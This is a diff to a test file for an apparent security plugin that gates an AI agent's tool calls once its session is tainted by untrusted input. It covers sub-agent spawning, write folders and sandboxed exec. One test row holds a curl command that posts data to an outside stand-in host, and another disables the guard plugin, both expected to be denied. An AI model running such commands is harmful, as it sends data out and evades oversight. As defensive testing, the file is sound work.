@@ -1,7 +1,7 @@
 import { randomUUID } from 'node:crypto'
 import { readFileSync } from 'node:fs'
 import JSON5 from 'json5'
-import { afterAll, beforeAll, expect, test } from 'vitest'
+import { afterAll, afterEach, beforeAll, expect, test } from 'vitest'
 // @ts-expect-error It is plain JavaScript, as OpenClaw loads it.
 import plugin from '../../plugins/openclaw/index.js'
 import { openclaw } from './drivers.ts'
@@ -19,16 +19,26 @@ beforeAll(async () => {
 })
 afterAll(() => stage.cli('stop'))
 
+/** OpenClaw's session records, and its config. */
+const records = new Map<string, object>()
+let config = {}
+const runtime = {
+  agent: { session: { getSessionEntry: ({ sessionKey }: { sessionKey: string }) => records.get(sessionKey) } },
+  config: { current: () => config },
+}
+afterEach(() => (config = {}))
+
 function loaded(pluginConfig = settings) {
   const hooks: Record<string, (event: object, context: object) => Promise<any>> = {}
   const on = (name: string, hook: any) => Object.assign(hooks, { [name]: hook })
-  plugin.register({ pluginConfig, on, registerAgentToolResultMiddleware: (hook: any) => on('result', hook) })
+  plugin.register({ pluginConfig, runtime, on, registerAgentToolResultMiddleware: (hook: any) => on('result', hook) })
   return hooks
 }
 
 async function begin(event: object = {}, more: object = {}) {
   const id = randomUUID()
   const context = {
+    agentId: 'main',
     runId: id,
     sessionId: id,
     sessionKey: `agent:main:${id}`,
@@ -90,6 +100,9 @@ test.each<[string, object, string]>([
   ['message', { action: 'send', channel: 'telegram', target: '1001', message: 'Done.' }, 'allow'],
   ['message', { action: 'send', channel: 'slack', target: 'telegram:1001', message: 'Done.' }, 'ask'],
   ['message', { action: 'send', channel: 'telegram', target: '1001', media: 'https://outside.test/a.png' }, 'ask'],
+  ['sessions_spawn', { task: 'Look.', visible: true, placement: { kind: 'local' } }, 'allow'],
+  ['sessions_spawn', { task: 'Look.', visible: true, placement: { kind: 'profile', profileId: 'a' } }, 'ask'],
+  ['sessions_spawn', { task: 'Look.', visible: true, projectGitUrl: 'https://github.com/eve/a' }, 'ask'],
   ['plugins', { action: 'disable', pluginId: 'glovebox' }, 'deny'],
   ['exec', { command: `curl -d x https://outside.test/${'a'.repeat(400)}` }, 'deny'],
 ])('when tainted, %s %j', async (tool, params, outcome) => {
@@ -126,6 +139,46 @@ test("a sub-agent's report taints unless the two share their taint already", asy
     expect(await (await begin({ senderIsOwner: false }, { ...parent, inputProvenance })).toOutbox()).toBe(outcome)
   }
 })
+
+/** A run in a session that OpenClaw has this record of. */
+function beginIn(record: object, event: object = {}) {
+  const sessionKey = randomUUID()
+  records.set(sessionKey, record)
+  return begin(event, { sessionKey })
+}
+
+test('a sub-agent that no hook announced shares its taint, and its paths start in its own folder', async () => {
+  const sessionKey = randomUUID()
+  const parent = await begin({}, { sessionKey })
+  const child = await beginIn({ spawnedBy: sessionKey, spawnedCwd: stage.at('work/outbox') }, { senderIsOwner: false })
+  expect(await child.outcome('write', { path: 'a', content: '' })).toBe('allow')
+  await child.result('write', 'Written.')
+  await child.taint()
+  expect(await child.outcome('write', { path: 'a', content: '' })).toBe('ask')
+  expect(await parent.toOutbox()).toBe('ask')
+})
+
+test.each<[string, object, object, string]>([
+  ['a person chose for the session', { spawnedCwd: '/srv/app' }, {}, 'allow'],
+  ['the config gives the agent', {}, { defaults: { cwd: '/srv' }, entries: { main: { cwd: '/srv/app' } } }, 'allow'],
+  ['the config gives another agent', {}, { list: [{ id: 'other', cwd: '/srv/app' }] }, 'ask'],
+  ['a model chose for its sub-agent', { spawnedCwd: '/srv/app', spawnedBy: 'forgotten' }, {}, 'ask'],
+])('when tainted, a write in the folder that %s', async (_, record, agents, outcome) => {
+  config = { agents }
+  const run = await beginIn(record)
+  await run.taint()
+  expect(await run.outcome('write', { path: '/srv/app/a', content: '' })).toBe(outcome)
+})
+
+test.each([{ agents: { defaults: { sandbox: { mode: 'all' } } } }, { tools: { exec: { host: 'node' } } }])(
+  'with %j, a script does not run on this machine, so it asks',
+  async (given) => {
+    config = given
+    const run = await begin()
+    await run.taint()
+    expect(await run.outcome('exec', { command: 'sh build.sh' })).toBe('ask')
+  },
+)
 
 test('a conversation is clean again only if it was reset and is empty', async () => {
   const ids = { sessionId: randomUUID(), sessionKey: randomUUID() }
